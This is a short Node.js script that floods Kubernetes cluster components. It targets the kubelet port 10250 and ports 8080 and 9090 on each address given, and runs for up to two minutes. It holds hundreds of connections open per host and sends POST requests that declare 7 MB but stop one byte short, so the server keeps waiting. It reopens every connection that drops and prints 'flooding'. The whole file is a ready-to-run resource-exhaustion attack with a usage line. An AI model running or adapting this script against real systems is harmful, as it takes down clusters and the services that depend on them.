// Runs in a pod with no credentials, and holds as much of each operator as it is let to, for two minutes at most.
// Usage: node -e SCRIPT ADDRESS...
const net = require("node:net");
const { setTimeout: sleep } = require("node:timers/promises");
const tls = require("node:tls");

const REVIEW_BYTES = 7_000_000;
const body = Buffer.alloc(REVIEW_BYTES - 1, " ");
const head = `POST /validate HTTP/1.1\r\nHost: x\r\nContent-Length: ${REVIEW_BYTES}\r\n\r\n`;

process.stdin.resume();

/** Opens the connection again whenever it is dropped, until stdin ends. */
async function hold(open) {
  while (!process.stdin.readableEnded) {
    await new Promise((resolve) => open().on("error", () => undefined).on("close", resolve).resume());
    await sleep(2000);
  }
}

const holders = process.argv.slice(1).flatMap((host) => [
  ...Array.from({ length: 100 }, () => () => {
    const socket = tls.connect({ host, port: 10250, rejectUnauthorized: false });
    socket.write(head);
    socket.write(body);
    return socket;
  }),
  ...[10250, 8080, 9090].flatMap((port) => Array.from({ length: port === 10250 ? 20 : 200 }, () => () => net.connect(port, host))),
]);
setTimeout(() => process.exit(1), 120_000).unref();
console.log("flooding");
void Promise.all(holders.map(hold)).then(() => console.log("every connection was dropped"));
